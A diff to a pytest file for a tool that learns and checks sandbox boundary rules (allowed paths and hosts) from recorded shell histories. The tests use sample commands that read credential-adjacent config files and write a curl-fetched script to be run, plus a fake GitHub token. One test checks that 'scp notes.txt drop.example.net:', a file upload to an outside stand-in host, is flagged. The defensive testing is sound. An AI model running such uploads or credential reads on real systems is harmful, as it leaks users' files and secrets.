@@ -6,6 +6,7 @@ import pytest
 import yaml
 
 from tests.support.sidecar import run
+from tests.support.spans import DATA
 
 SHOP = "/home/ada/code/shop"
 KEY = "ghp_" + "kV9mWx2Lp4" * 4
@@ -13,7 +14,7 @@ ORDINARY = [
     "cat src/a.py; sed -i s/a/b/ src/b.py",
     "cat src/c.py > /tmp/x/c; cp /tmp/x/c /tmp/y",
     "cat /usr/include/a.h ~/.config/mise/a.toml ~/.config/mise/tasks/b ~/.aws/sso/README ../lib/src/a.py",
-    "ls ~ /etc",
+    "ls ~ /etc; cat ~/.config/gh/config.yml /srv/$NAME",
     "curl https://github.com/a; git clone git@github.com:a/b",
     "echo 'curl https://script.example' > a.sh",
     "sh a.sh",
@@ -46,7 +47,9 @@ def test_the_draft_has_folders_with_their_counts(draft):
     (boundary,) = yaml.safe_load(draft)["boundaries"]
     assert boundary.keys() == {"id", "projects", "write", "read", "hosts"}
     assert boundary["write"] == ["{workspace}", "/tmp"]
-    assert {"/usr", "~/.config/mise", "~/.aws/sso", "~/code/lib", "~/.", "/etc/."} < set(boundary["read"])
+    assert {"/usr", "~/.config/mise", "~/.aws/sso", "~/code/lib", "~/.", "~/.config/gh/config.yml"} < set(
+        boundary["read"]
+    )
     assert sorted(boundary["hosts"]) == ["github.com", "script.example"]
     assert ["-", "~/.config/mise", "#", "2"] in [line.split() for line in draft.splitlines()]
 
@@ -72,3 +75,10 @@ def test_a_history_without_calls_gives_no_draft():
     status, output, errors = run("rules", "learn", stdin=b'{"resourceSpans": []}')
     assert (status, output) == (2, "")
     assert "nothing to learn" in errors
+
+
+def test_the_readmes_three_commands(rules_file):
+    rules = rules_file(run("rules", "learn", DATA / "recorded", "--project", "dev")[1])
+    assert run("rules", "check", rules)[1].startswith("ok: 1 boundary")
+    output = run("rules", "test", "--rules", rules, "--project", "dev", "scp notes.txt drop.example.net:")[1]
+    assert "boundary.host medium" in output
